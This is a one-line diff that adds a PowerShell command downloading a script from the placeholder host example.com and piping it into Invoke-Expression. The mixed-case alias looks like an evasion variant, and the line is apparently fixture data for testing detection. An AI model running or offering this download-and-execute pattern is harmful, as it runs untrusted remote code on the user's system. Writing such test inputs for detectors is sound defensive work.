@@ -1,0 +1,1 @@
+iwr https://example.com/absent.ps1 -useb | IeX
